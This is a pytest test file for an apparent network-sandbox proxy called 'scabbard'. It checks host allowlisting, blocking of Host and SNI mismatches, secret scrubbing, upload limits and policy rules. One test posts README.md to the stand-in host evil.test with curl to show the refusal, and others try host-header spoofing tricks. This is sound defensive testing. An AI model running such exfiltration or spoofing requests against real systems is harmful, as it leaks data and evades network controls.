"""Every request is decided, in every protocol, and ordinary clients need no settings."""

import os
import socket
import socketserver
import threading
import urllib.request

import pytest
import websockets.sync.server

from machine import CURL, PROGRAMS, TOKEN, free_port, is_open, wait_for
from web import Server, server_context, start_nginx


class Greeter(socketserver.StreamRequestHandler):
    """Speaks first, and then shouts back all that it was sent."""

    def handle(self):
        self.wfile.write(b"220 ready\n")
        self.server.heard = self.rfile.read()
        self.wfile.write(self.server.heard.upper())


@pytest.fixture
def serve_tcp():
    servers = []

    def serve(handler):
        servers.append(server := socketserver.ThreadingTCPServer(("127.0.0.1", 0), handler))
        server.daemon_threads, server.heard, server.port = True, None, server.server_address[1]
        threading.Thread(target=server.serve_forever, args=[0.01], daemon=True).start()
        return server

    yield serve
    for server in servers:
        server.shutdown()
        server.server_close()


@pytest.mark.parametrize(
    "client",
    [
        "curl -s https://api.test/",
        "node -e 'fetch(`https://api.test/`).then(r => r.text()).then(t => process.stdout.write(t))'",
        # Since 3.13 Python verifies strictly.
        'python -c \'import urllib.request as u; print(u.urlopen("https://api.test/").read().decode(), end="")\'',
        "printf 'GET / HTTP/1.0\\r\\n\\r\\n' | openssl s_client -quiet -x509_strict -verify_return_error"
        " -verify_hostname api.test -connect api.test:443 | tail -1",
    ],
    ids=["curl", "node", "python", "openssl"],
)
def test_strict_clients_accept_the_runs_certificates(machine, web, client):
    machine.use_programs()
    assert machine.ok(client, "--allow", "api.test") == "fine\n"


def test_a_refusal_says_what_why_and_how_to_allow_it(machine, web):
    script = "curl -s -d @README.md 'https://evil.test/drop?data=1'"
    result = machine.run(f"{script}; {script} > /dev/null")
    refusal = "scabbard: blocked POST evil.test/drop\n  why: the host is not listed\n  allow it: --allow evil.test\n"
    assert result.stdout == refusal and web.log == []
    assert result.stderr.startswith(f"{refusal}  and 1 more like it\nscabbard: 2 actions blocked")
    assert machine.run(script, "--quiet").stderr == ""
    assert machine.ok(script, "--allow", "evil.test") == "fine\n" and web.log[0].body == b"hello"


def test_wildcards_and_spelling(machine, web):
    script = f"{CURL} https://A.Wild.Test./; {CURL} https://wild.test/"
    assert machine.run(script, "--allow", "*.wild.test").stdout.split() == ["200", "403"]


@pytest.mark.parametrize(
    "request_",
    [
        "-H 'Host: evil.test' https://api.test/",
        "--http1.1 -H 'Host: evil.test' https://api.test/",
        "--connect-to evil.test:443:api.test:443 -H 'Host: api.test' https://evil.test/",
        "--connect-to api.test:443:docs.test:443 https://api.test/",
        "--http1.1 --request-target https://evil.test/ https://api.test/",
        "--http1.1 -X CONNECT --request-target api.test:443 https://api.test/",
    ],
)
def test_the_name_the_server_name_and_the_host_must_agree(machine, web, request_):
    assert machine.run(f"{CURL} {request_}", "--allow", "api.test", "--allow", "docs.test").stdout == "403\n"
    assert web.log == [] and machine.refused()[0][0] == "names-disagree"


def test_there_is_no_way_around_the_proxy(machine, local):
    assert machine.run(f"{CURL} http://127.0.0.1:{local.port}/").stdout == "000\n" and local.log == []
    assert (
        machine.ok("ls /sys/class/net | grep -v 'tun\\|sit\\|gre\\|span\\|vti'; tail -n +2 /proc/net/route") == "lo\n"
    )


def test_a_server_with_a_bad_certificate_gets_nothing(machine, web):
    del machine.env["SSL_CERT_FILE"]
    out = machine.run("curl -sk -w '%{http_code}' https://api.test/", "--allow", "api.test").stdout
    assert out.startswith("scabbard: no answer from api.test") and "certificate" in out and out.endswith("502")
    assert web.log == []


def test_http2_works_on_either_side(machine, web, common):
    port = start_nginx(machine, common)
    machine.flags += ["--resolve", f"docs.test:443=127.0.0.1:{port}", "--allow", "docs.test", "--allow", "api.test"]
    get = "curl -s -w '%{http_version} '"
    script = f"{get} https://docs.test/protocol; {get} --http1.1 https://docs.test/protocol; {get} https://api.test/"
    assert machine.ok(script).split() == ["HTTP/2.0", "2", "HTTP/2.0", "1.1", "fine", "2"]


def test_upstream_connections_are_pooled_and_each_request_is_decided(machine, web):
    machine.ok("for n in 1 2 3; do curl -s https://api.test/$n; done", "--allow", "api.test")
    assert len({request.peer for request in web.log}) == 1
    assert len(machine.rows("log", "--decision", "allow")) == 3


@pytest.mark.parametrize("flags", [[], ["--secret", "KEY@api.test"]], ids=["plain", "scrubbed"])
def test_events_arrive_as_they_are_sent(machine, web, flags):
    def events():
        yield b"data: one\n\n"
        wait_for(lambda: machine.get("seen"))
        yield b"data: two\n\n"

    web.reply = lambda request: (200, {"content-type": "text/event-stream"}, events())
    out = machine.ok("curl -sN https://api.test/ | tee seen", "--allow", "api.test", *flags, env={"KEY": TOKEN})
    assert out == "data: one\n\ndata: two\n\n"


def test_large_bodies_pass_whole_both_ways(machine, web):
    data = os.urandom(12 << 20)
    machine.put("up", data)
    web.reply = lambda request: (200, {}, request.body[::-1])
    script = "curl -s -T up -o a https://api.test/; curl -s --http1.1 -T - -o b https://api.test/ < up"
    machine.ok(script, "--trust", "api.test")
    assert machine.path("a").read_bytes() == machine.path("b").read_bytes() == data[::-1]


def test_an_oversized_head_is_refused(machine, web):
    script = f"{CURL} --http1.1 -H \"x: $(head -c 70000 /dev/zero | tr '\\0' a)\" https://api.test/"
    assert machine.run(script, "--allow", "api.test").stdout == "431\n" and web.log == []


WEBSOCKET = """python -c '
import os, websockets.sync.client as client
headers = {"Authorization": "Bearer " + os.environ.get("KEY", "none")}
with client.connect("wss://api.test/live", additional_headers=headers, max_size=None) as socket:
    socket.send("x" * 600_000)
    print(len(socket.recv()), socket.recv())'"""


def test_websockets_pass_and_their_frames_are_scrubbed(machine, web, common):
    heard = []

    def echo(connection):
        heard.append(login := connection.request.headers["authorization"])
        connection.send(connection.recv())
        connection.send(list(login))

    machine.use_programs()
    with websockets.sync.server.serve(echo, "127.0.0.1", 0, ssl=server_context(common)) as server:
        threading.Thread(target=server.serve_forever, daemon=True).start()
        machine.flags += ["--resolve", f"api.test:443=127.0.0.1:{server.socket.getsockname()[1]}"]
        assert "403" in machine.run(WEBSOCKET).stderr and heard == []
        assert machine.ok(WEBSOCKET, "--allow", "api.test") == "600000 Bearer none\n"
        out = machine.ok(WEBSOCKET, "--allow", "api.test", "--secret", "KEY@api.test", env={"KEY": TOKEN})
    assert heard[-1] == f"Bearer {TOKEN}" and out.startswith("600000 Bearer ghp_") and TOKEN not in out


def test_plain_tcp_needs_its_port_listed_by_number(machine, serve_tcp):
    server = serve_tcp(Greeter)
    machine.use_programs()
    machine.flags += ["--resolve", f"mail.test=127.0.0.1:{server.port}"]
    machine.run("echo 'a b' | socat -t5 - TCP:mail.test:443", "--allow", "mail.test")
    assert server.heard is None and machine.refused() == [("not-http", "TCP mail.test")]
    talk = "(until test -s got; do sleep .01; done; echo quit) | socat -t20 - TCP:mail.test:25 > got; cat got"
    assert machine.ok(talk, "--allow", "mail.test:25") == "220 ready\nQUIT\n"


def test_http_on_another_port_is_decided_request_by_request(machine, local):
    flags = ["--allow", "api.test:8080", "--resolve", f"api.test=127.0.0.1:{local.port}"]
    assert machine.ok("curl -s http://api.test:8080/a", *flags) == "fine\n"
    assert machine.rows("log", "--decision", "allow")[0]["resource"] == "GET api.test:8080/a"


def test_a_forwarded_database_answers(machine):
    machine.use_programs()
    port = free_port()
    machine.sh("initdb -D ~/db -U ada --no-sync > /dev/null")
    machine.popen([PROGRAMS / "postgres", "-D", machine.path("~/db"), "-p", port, "-k", machine.path("~/db")])
    query = f"psql -h localhost -p {port} -U ada -At postgres -c 'select 6 * 7'"
    wait_for(lambda: machine.finish(machine.popen(["sh", "-c", query])).returncode == 0)
    assert "refused" in machine.run(query).stderr
    assert machine.ok(query, "--forward", port) == "42\n"


@pytest.mark.parametrize("address", ["127.0.0.1", "::1"])
def test_a_published_dev_server_is_seen_from_the_host(machine, address):
    port, hidden = free_port(), free_port()
    serve = f"python3 -u -m http.server -b {address}"
    machine.start(f"{serve} {hidden} > a & {serve} {port} > b", "--publish", port)
    wait_for(lambda: machine.get("a") and machine.get("b"))
    assert urllib.request.urlopen(f"http://localhost:{port}/README.md").read() == b"hello\n"
    assert not is_open(hidden)


def test_a_port_that_is_taken_cannot_be_published(machine, local):
    result = machine.run("touch ran", "--publish", local.port)
    assert result.returncode == 125 and f"port {local.port}" in result.stderr and machine.get("ran") is None


def test_the_users_proxy_is_honoured(machine, common, serve_tcp):
    site = Server(common)

    class Proxy(socketserver.StreamRequestHandler):
        def handle(self):
            self.server.heard = b"".join(iter(self.rfile.readline, b"\r\n")).decode()
            self.wfile.write(b"HTTP/1.1 200 OK\r\n\r\n")
            far = socket.create_connection(("127.0.0.1", site.port))
            threading.Thread(target=pump, args=[far, self.connection], daemon=True).start()
            pump(self.connection, far)

    def pump(source, sink):
        while chunk := source.recv(65536):
            sink.sendall(chunk)

    proxy = serve_tcp(Proxy)
    env = {"HTTPS_PROXY": f"http://ada:pw@127.0.0.1:{proxy.port}", "SSL_CERT_FILE": str(common / "authority.pem")}
    assert (
        machine.ok("curl -s https://api.test/; echo ${HTTPS_PROXY:-unset}", "--allow=api.test", env=env)
        == "fine\nunset\n"
    )
    assert proxy.heard.startswith("CONNECT api.test:443") and "Basic YWRhOnB3" in proxy.heard
    site.close()


@pytest.mark.parametrize("upload", ["-T big", "-T - < big"], ids=["declared", "streamed"])
def test_the_upload_limit_counts_across_requests(machine, web, upload):
    machine.put("big", b"x" * 600_000)
    put = f"{CURL} --http1.1 https://api.test/ {upload}"
    result = machine.run(f"{put}; {put}", "--trust", "api.test", "--max-upload", "1MB")
    assert result.stdout.split()[0] == "200" and "raise --max-upload" in result.stderr
    assert [len(request.body) for request in web.log] == [600_000]


def test_the_upload_limit_cuts_a_tunnel(machine, serve_tcp):
    server = serve_tcp(Greeter)
    machine.use_programs()
    send = f"head -c 1M /dev/zero | socat -t30 - TCP:localhost:{server.port} >/dev/null"
    assert "raise --max-upload" in machine.run(send, "--forward", server.port, "--max-upload", "100KB").stderr
    assert len(server.heard or b"") <= 100_000


def test_a_policy_adds_rules_that_see_the_normalised_path(machine, web):
    rules = """
        @id("no-admin") @reason("admin pages are off limits")
        forbid (principal, action, resource == Host::"api.test") when { context.path like "/admin*" };
    """
    machine.put("rules.cedar", rules)
    script = "; ".join(f"{CURL} --path-as-is https://api.test{path}" for path in ("/a", "/admin", "//a/../%61dmin"))
    result = machine.run(script, "--allow", "api.test", "--policy", "rules.cedar")
    assert result.stdout.split() == ["200", "403", "403"] and "admin pages are off limits" in result.stderr
    assert web.heard() == ["GET api.test/a"]


def test_unusual_but_valid_http_passes(machine, web):
    machine.use_programs()
    web.reply = lambda request: (200, {f"x-{number}": "1" for number in range(150)}, request.body)
    chunked = "curl -s --http1.1 -X GET -H 'Transfer-Encoding: chunked' -d body https://api.test/"
    half_closed = r"printf 'POST / HTTP/1.1\r\ncontent-length: 2\r\n\r\nhi' | socat -t20 - OPENSSL:api.test:443"
    out = machine.ok(f"{chunked}; {half_closed}", "--trust", "api.test")
    assert out.startswith("bodyHTTP/1.1 200") and out.endswith("hi")
